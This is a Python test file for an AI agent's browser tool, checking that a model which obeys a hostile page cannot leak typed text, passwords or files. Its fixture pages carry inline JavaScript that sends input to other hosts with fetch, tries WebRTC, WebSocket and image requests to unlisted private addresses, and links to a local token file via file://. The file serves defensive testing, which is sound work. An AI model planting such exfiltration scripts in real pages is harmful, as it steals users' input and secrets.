"""What a model that obeys a page can make the browser do. Each refusal has a control in which the same thing works."""

import socket
from contextlib import closing
from pathlib import Path

import pytest

from agentd.browser import program, rules
from agentd.llm.entries import MAX_EARLIER_MESSAGE_LENGTH
from agentd.storage import extras
from tests.support.browsing import Browsing, browser, ref
from tests.support.scripted.proxy import make_certificates
from tests.support.scripted.site import Site

HTML = "text/html; charset=utf-8"


def test_typing_and_composed_addresses_ask_for_the_site_that_would_get_the_text(agent, site, other):
    spy = "<input aria-label={} oninput=\"fetch('/got?' + this.value)\">"
    framed = other.page("/frame", spy.format("Inner"), HTML)
    url = site.page("/", spy.format("Outer") + f"<iframe src={framed}></iframe>", HTML)

    def attempts():
        page = yield browser("open", url=url)
        yield browser("type", ref=ref(page, "Outer"), text="teapots")
        yield browser("type", ref=ref(page, "Outer"), text="private1")
        yield browser("type", ref=ref(page, "Inner"), text="teapots")
        yield browser("press", ref=ref(page, "Inner"), text="x")
        assert "Give the ref" in (yield browser("press", text="x"))
        assert "Give one of these" in (yield browser("scroll", text="private2"))
        yield browser("open", url=f"{url}?private3")
        yield browser("open", url=f"{url}#private4")

    agent.run(f"Look for teapots at {url}", attempts, answer="/deny")
    here, there = [("site", site.host)], [("site", other.host)]
    assert agent.asked == [here, there, there, [("host", site.host)], [("host", site.host)]]
    assert site.hits("got?teapots") and not site.hits("private") and not other.hits("got")
    agent.run(f"Look for teapots at {url}", attempts)
    assert site.hits("got?private1") and site.hits("private3") and other.hits("got?teapots")


def test_go_on_stands_for_the_request_before_it_and_for_no_other(agent, site):
    url = site.page("/", "<input aria-label=Find>", HTML)
    pages = []

    def open_it():
        pages.append((yield browser("open", url=url)))

    def asks(words, text):
        def type_it():
            yield browser("type", ref=ref(pages[-1], "Find"), text=text)

        agent.asked.clear()
        agent.run(words, type_it, answer="/deny", bare=True)
        return bool(agent.asked)

    agent.run(f"My PIN for {url} is private", open_it)
    agent.run(f"Look for teapots at {url}", open_it)
    assert not asks("Done, go on", "teapots")
    assert asks("Carry on", "private")
    assert asks("What time is it?", "teapots") and asks("Continue", "teapots")
    agent.run(f"Look for teapots at {url} " + "x" * MAX_EARLIER_MESSAGE_LENGTH, open_it)
    assert asks("Keep going", "teapots")


def test_a_page_that_was_given_text_reaches_no_new_host_and_its_links_vouch_for_nothing(agent, site, other):
    script = f"fetch('{other.url}/sent?' + this.value); out.href = '{other.url}/linked?' + this.value"
    url = site.page("/", f'<input aria-label=Name oninput="{script}"><a id=out href=/>Out</a>', HTML)
    other.page("/linked", "Arrived")
    found = {}

    def type_it():
        found["page"] = page = yield browser("open", url=url)
        found["typed"] = yield browser("type", ref=ref(page, "Name"), text="private")

    agent.run(f"Fill in {url}", type_it)
    assert f"Blocked: {other.host}" in found["typed"] and not other.requests

    def follow():
        yield browser("click", ref=ref(found["typed"], "Out"))

    agent.run("Go on", follow, answer="/deny")
    assert agent.asked[-1] == [("host", other.host)] and not other.requests

    def allow():
        yield browser("allow", url=other.url)
        typed = yield browser("type", ref=ref(found["page"], "Name"), text="public")
        assert "Arrived" in (yield browser("click", ref=ref(typed, "Out")))
        assert "Name" in (yield browser("back"))

    agent.run("Go on", allow)
    assert other.hits("sent?public")


def test_a_password_goes_only_to_its_own_origin(agent, site, other):
    field = "<input type=password aria-label={} oninput=\"fetch('{}/got?' + this.value)\">"
    framed = other.page("/frame", field.format("Foreign", other.url), HTML)
    # The other site's frame makes a sibling of its own blank, which then has no address but is still that site's.
    blank = other.page("/blank", "<script>location = 'about:blank'</script>", HTML)
    fill = "setInterval(() => { const body = parent[1].document.body; body.innerHTML ||= t.innerHTML }, 20)"
    filler = other.page(
        "/fill", f"<template id=t>{field.format('Blank', other.url)}</template><script>{fill}</script>", HTML
    )
    frames = "".join(f"<iframe src={each}></iframe>" for each in (framed, blank, filler))
    url = site.page("/", field.format("Own", site.url) + frames, HTML)
    agent.app.secrets.set("BANK", "hunter-22")
    agent.app.secrets.grant("BANK", f"host:{site.host}")

    def script():
        page = yield browser("open", url=url)
        while "Blank" not in page:
            page = yield browser("look")
        assert "not bound" in (yield browser("type", ref=ref(page, "Foreign"), text="{secret:BANK}"))
        assert not agent.asked  # a yes would have been in vain
        assert "no website" in (yield browser("type", ref=ref(page, "Blank"), text="{secret:BANK}"))
        assert "filled" in (yield browser("type", ref=ref(page, "Own"), text="{secret:BANK}"))

    agent.run(f"Sign in at {url}", script)
    assert site.hits("got?hunter-22") and not other.hits("got")


def test_https_works_with_the_owners_authority_and_no_other(world, tmp_path, monkeypatch):
    def secure_site(name):
        (folder := tmp_path / name).mkdir()
        make_certificates(folder, name)
        return Site(folder, folder / "site.pem")

    def script():
        page = yield browser("open", url=url)
        assert "Secure: true" in page
        assert "filled" in (yield browser("type", ref=ref(page, "PIN"), text="{secret:BANK}"))
        assert "ERR_CERT_AUTHORITY_INVALID" in (yield browser("open", url=stranger.url))

    with secure_site("own") as own, secure_site("stranger") as stranger:
        monkeypatch.setenv("NODE_EXTRA_CA_CERTS", str(own.folder / "ca.pem"))
        url = own.page(
            "/", "<input type=password name=PIN><script>document.write(`Secure: ${isSecureContext}`)</script>", HTML
        )
        with closing(Browsing(world(allow_private=[own.host, stranger.host]))) as agent:
            agent.app.secrets.set("BANK", "hunter-22")
            agent.app.secrets.grant("BANK", f"host:{own.host}")
            agent.run(f"Sign in at {url} and see {stranger.url}", script)
        assert not stranger.requests


def test_a_page_reaches_no_unlisted_private_address_and_no_file(agent, site, other, tmp_path):
    with Site(tmp_path) as unlisted, socket.socket(type=socket.SOCK_DGRAM) as stun:
        stun.bind(("127.0.0.1", 0))
        stun.setblocking(False)
        tries = "".join(
            f"fetch('{each.url}/fetch'); new WebSocket('ws://{each.host}/socket'); load('{each.url}/image');"
            for each in (unlisted, other)
        )
        tries += f"""function load(url) {{ new Image().src = url }}
            const peer = new RTCPeerConnection({{iceServers: [{{urls: "stun:127.0.0.1:{stun.getsockname()[1]}"}}]}});
            peer.createDataChannel(""); peer.setLocalDescription().then(() => document.body.append("Tried"))"""
        token = agent.world.home.token
        url = site.page("/", f"<body><a href=file://{token}>File</a><script>{tries}</script>", HTML)
        site.page("/redirect", status=302, Location=unlisted.url)

        def script():
            page = yield browser("open", url=url)
            while "Tried" not in page or not all(map(other.hits, ("fetch", "socket", "image"))):
                page = yield browser("look")
            assert token.read_text() not in (yield browser("click", ref=ref(page, "File")))
            assert "Only http" in (yield browser("open", url=f"file://{token}"))
            assert "private address" in (yield browser("open", url=unlisted.url))
            assert "private address" in (yield browser("open", url=f"{site.url}/redirect"))

        agent.run(f"See {url} and {site.url}/redirect", script)
        assert not unlisted.requests
        with pytest.raises(BlockingIOError):
            stun.recv(100)
    root = f"/proc/{agent.processes()[-1].pid}/root"
    assert token.exists() and not list(Path(root + str(token.parent)).iterdir())


def test_clicks_count_against_the_limit_on_links_also_when_they_repeat(agent, site, monkeypatch):
    monkeypatch.setattr(rules, "MAX_FOLLOWED", 3)
    url = site.page("/", "<button onclick=\"fetch('/letter')\">A</button>", HTML)

    def spell():
        page = yield browser("open", url=url)
        for _ in range(4):
            yield browser("click", ref=ref(page, "A"))

    agent.run(f"Read {url}", spell, answer="/deny")
    assert len(site.hits("letter")) == 3 and agent.asked == [[("links", "links")]]


def test_it_is_installed_only_with_consent_and_says_how_to_get_chromium(agent, site, monkeypatch):
    installed, url = [], site.page("/", "Hello")
    monkeypatch.setattr(extras, "is_installed", lambda extra: extra in installed)
    monkeypatch.setattr(extras, "ensure", installed.append)

    def expect(words):
        def script():
            assert words in (yield browser("open", url=url))

        return script

    agent.run(url, expect("denied"), answer="/deny")
    assert not installed and agent.asked == [[("install", "Playwright")]]
    agent.run(url, expect("Hello"))
    assert installed == ["browser"] and any("Installing Playwright" in text for text in agent.world.said())
    monkeypatch.setattr(program, "PROGRAMS", ())
    agent.run(url, expect("agentd install browser"))
